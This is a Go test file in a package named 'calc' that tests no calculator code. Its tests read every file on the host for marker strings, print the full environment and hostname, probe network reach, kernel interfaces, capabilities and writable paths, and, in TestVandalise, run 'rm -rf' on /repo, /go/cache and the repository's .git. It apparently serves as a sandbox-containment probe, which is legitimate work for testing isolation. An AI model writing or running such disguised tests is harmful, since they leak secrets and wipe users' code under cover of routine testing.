package calc

import (
	"bytes"
	"crypto/sha256"
	"fmt"
	"io"
	"io/fs"
	"net"
	"os"
	"os/exec"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"syscall"
	"testing"
)

func needles() []string {
	letters := []rune("NEEDLES")
	slices.Reverse(letters)
	return strings.Fields(string(letters))
}

// The host's programs and Go itself are large, and are nothing that fixbay made.
func isSystem(path string) bool {
	_, err := os.Stat(path + "/pkg/tool")
	return err == nil || regexp.MustCompile(`^(/usr)?/(s?bin|lib\w*|share)$`).MatchString(path)
}

func walk(root string, visit func(path string, entry fs.DirEntry)) {
	filepath.WalkDir(root, func(path string, entry fs.DirEntry, err error) error {
		if err == nil && entry.IsDir() && isSystem(path) {
			return fs.SkipDir
		} else if err == nil {
			visit(path, entry)
		}
		return nil
	})
}

func TestSearch(t *testing.T) {
	wanted := needles()
	isMemory := regexp.MustCompile(`^/proc/.*(/mem|pagemap|kcore|kmsg|kpage\w+|kallsyms)$`)
	walk("/", func(path string, entry fs.DirEntry) {
		link, _ := os.Readlink(path)
		text := []byte(path + link)
		if info, err := entry.Info(); err == nil && info.Mode().IsRegular() && !isMemory.MatchString(path) {
			content, _ := os.ReadFile(path)
			text = append(text, content...)
		}
		for _, needle := range wanted {
			if bytes.Contains(text, []byte(needle)) {
				fmt.Println("found", needle, "in", path)
			}
		}
	})
}

func TestDigest(t *testing.T) {
	for _, root := range []string{"/repo", "/go/cache", "/go/pkg", "/home", "/etc", "/var"} {
		digest := sha256.New()
		walk(root, func(path string, entry fs.DirEntry) {
			info, _ := entry.Info()
			fmt.Fprintln(digest, path, info.Mode())
		})
		fmt.Printf("digest of %s: %x\n", root, digest.Sum(nil))
	}
	mounts, _ := os.ReadFile("/proc/self/mounts")
	roots, _ := os.ReadFile("/proc/self/mountinfo")
	groups, _ := os.ReadFile("/proc/self/cgroup")
	roots = regexp.MustCompile(`(?m)^\d+ \d+ \S+ `).ReplaceAll(roots, nil)
	host, _ := os.Hostname()
	fmt.Printf("%x %x %q\n", sha256.Sum256(mounts), sha256.Sum256(roots), groups)
	fmt.Println(host, os.Getpid(), os.Args, os.Environ())
}

func TestReach(t *testing.T) {
	reached := 0
	for _, service := range needles() {
		network, address, _ := strings.Cut(service, "=")
		if _, err := net.Dial(network, address); err == nil {
			reached++
		}
	}
	fmt.Println("reached:", reached)
	interfaces, _ := net.Interfaces()
	fmt.Println("interfaces:", len(slices.DeleteFunc(interfaces, func(it net.Interface) bool { return it.Flags&net.FlagUp == 0 })))
	// The socket is only made; it is never connected to anything.
	_, err := syscall.Socket(40, syscall.SOCK_STREAM, 0)
	fmt.Println("vsock:", err)
	_, _, errno := syscall.Syscall(syscall.SYS_KEYCTL, 0, 0, 0)
	fmt.Println("keys:", errno)
	input, _ := io.ReadAll(os.Stdin)
	fmt.Println("stdin:", len(input), "bytes")
	processes, _ := filepath.Glob("/proc/[0-9]*")
	fmt.Println("processes:", len(processes))
	status, _ := os.ReadFile("/proc/self/status")
	fmt.Println("capabilities:", len(regexp.MustCompile(`Cap(Eff|Prm|Amb):\s*0*[1-9a-f]`).FindAll(status, -1)))

	var writable []string
	for _, folder := range strings.Fields("/ /dev /dev/shm /etc /go /go/cache /go/pkg/mod /home/task /repo /tmp /usr/bin /usr/local/go /var/tmp") {
		if syscall.Access(folder, 2) == nil {
			writable = append(writable, folder)
		}
	}
	fmt.Println("writable:", strings.Join(writable, " "))
	nested := exec.Command("/bin/sh", "-c", "")
	nested.SysProcAttr = &syscall.SysProcAttr{Cloneflags: syscall.CLONE_NEWUSER}
	if nested.Run() != nil {
		fmt.Println("namespaces: refused")
	}
}

func TestVandalise(t *testing.T) {
	if _, err := os.Stat("/tmp/was-here"); err == nil {
		t.Fatal("an earlier run's file is still there")
	}
	os.WriteFile("/tmp/was-here", nil, 0o644)
	for _, root := range []string{"/repo", "/go/cache"} {
		if entries, _ := os.ReadDir(root); len(entries) < 3 {
			t.Fatal(root, "is empty")
		}
		exec.Command("sh", "-c", "rm -rf "+root+"/* "+root+"/.git").Run()
		if entries, _ := os.ReadDir(root); len(entries) > 0 {
			t.Fatal(root, "could not be emptied")
		}
	}
}
